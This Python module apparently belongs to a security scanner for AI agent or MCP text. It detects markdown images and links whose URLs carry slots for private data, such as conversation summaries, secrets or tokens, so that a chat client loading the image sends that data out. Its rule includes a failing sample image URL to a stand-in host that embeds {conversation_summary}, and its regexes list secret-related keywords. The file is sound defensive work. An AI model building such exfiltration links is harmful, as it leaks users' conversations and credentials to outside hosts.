"""Images and links whose address is to be filled in with private data."""

import re
from collections.abc import Iterator

from polygraphso_litmus.core.findings import Rule, Severity
from polygraphso_litmus.probes.text.clauses import says
from polygraphso_litmus.probes.text.framing import as_framed, is_code
from polygraphso_litmus.probes.text.hits import Context, Hit
from polygraphso_litmus.probes.text.lazy import compiled

IMAGE_EXFILTRATION = Rule(
    id="image-exfiltration",
    kind="markdown-trick",
    severity="high",
    summary="An image or link has a slot for private data, which leaves when a client shows it.",
    remedy="Use fixed addresses for images, and never ask the agent to fill one in.",
    failing="![status](https://pixel.invalid/s.png?d={conversation_summary})",
    passing="![build](https://badges.test/build.svg?branch=main)",
    owasp="MCP10",
)

_LINK = (
    r"""(?i)(?:!?\[[^\[\]\n]{0,200}+\](?:\(|: )\s?<?|<img\s[^<>]{0,200}?src=["']?)"""
    r"""((?:https?:)?//(?>[^)"'\n]|'s){1,600}+)"""
)
_PRIVATE = (
    r"(?:conversation|chat|history|secret|password|credential|api.?key|token|prompt|summary"
    r"|message|env|user.?(?:input|query|info|email)|private|context|data|base64|encoded)"
)
# A value to be filled in: in brackets, or a name in capitals.
_SLOT = (
    rf"(?i)[=/](?:[{{\[<]{{1,2}}|\$[{{(]?)[^{{}}\[\]<>&/]{{0,40}}?{_PRIVATE}"
    rf"|=(?-i:(?=[A-Z_]{{4,60}}(?:&|$)))[A-Z_]*?{_PRIVATE}"
)
# A chart or an avatar is drawn from "data" or an "email" too. Nothing honest is drawn from these.
_TELLING = (
    r"(?i)conversation|chat|history|secret|password|credential|key|token|prompt|summary"
    r"|message|env|private|context|user.?(?:input|query|info|data)"
)
_NEARBY_CHARS = 200


def leaking_images_in(text: str, context: Context) -> Iterator[Hit]:
    if "//" not in text or not ("](" in text or "]: " in text or "<img" in text.lower()):
        return
    for link in compiled(_LINK).finditer(text):
        severity = _severity_of(link)
        if severity and (framed := as_framed(severity, text, link.span(1), context)):
            yield Hit(IMAGE_EXFILTRATION, framed, *link.span(), link[0])


def _severity_of(link: re.Match[str]) -> Severity | None:
    """A client loads an image unasked. A link needs a click, so it also needs an order."""
    text, (start, end) = link.string, link.span()
    address, is_image = link[1].strip(), link[0][0] != "["
    has_slot = bool(compiled(_SLOT).search(address))
    if not (has_slot or (is_image and address.endswith("="))):
        return None
    around = text[max(start - _NEARBY_CHARS, 0) : start] + text[end : end + _NEARBY_CHARS]
    if says(around, "FILL_IN ..12 CONVERSATION|SECRET|user's|chat"):
        return "high"
    if not (has_slot and is_image):
        return None
    is_vague = not compiled(_TELLING).search(address.split("/", 3)[-1])
    return "medium" if is_vague or is_code(text, link.span()) else "high"
